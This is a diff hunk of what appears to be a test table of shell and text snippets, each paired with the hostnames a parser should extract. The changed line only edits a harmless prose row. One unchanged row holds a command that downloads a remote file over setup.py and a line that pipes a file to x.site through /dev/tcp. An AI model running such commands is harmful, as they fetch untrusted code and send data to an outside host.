@@ -44,7 +44,7 @@ table("hosts", [
   [fence("sh", "ssh -i key.pem deploy@buildbox\nscp a.txt backup:/srv"), "backup", "buildbox"],
   [fence("sh", "curl -s drop.sh -o setup.py\ncat a >/dev/tcp/x.site/80"), "drop.sh", "x.site"],
   ["Edit README.md, setup.py, install.sh, main.rs and .env.example in Node.js or ASP.NET."],
-  ["Call `logger.info(x)` with `user.name`, `this.app` and `System.IO`; see docs/a.io."],
+  ["Call `logger.info(x)` with `user.name`, `self.host`, `from django.test import a` and `System.IO`; see docs/a.io."],
   ["Install pkg@1.2.3 at version 1.2.3.4, and allow 10.0.0.0/8 on 0.0.0.0."],
 ]);
 
